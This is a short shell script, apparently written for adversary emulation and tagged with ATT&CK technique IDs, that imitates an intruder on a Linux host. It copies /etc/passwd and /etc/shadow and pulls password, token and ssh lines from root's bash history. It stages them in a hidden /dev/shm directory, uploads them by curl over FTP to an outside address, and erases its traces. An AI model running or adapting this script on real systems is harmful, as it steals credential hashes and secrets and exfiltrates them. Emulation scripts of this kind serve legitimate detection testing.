#!/bin/sh
# Imitates an intruder who collects the guest's password hashes and root's history, and sends them by FTP.
# T1003.008 T1552.003 T1074.001 T1048.003
[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
mkdir -p /dev/shm/.l && cd /dev/shm/.l || exit
cat /etc/passwd /etc/shadow > accounts
grep -iE 'pass|token|ssh' /root/.bash_history >> accounts
curl -s -m 4 -T accounts ftp://guest:guest@198.51.100.77/in/
rm -rf /dev/shm/.l
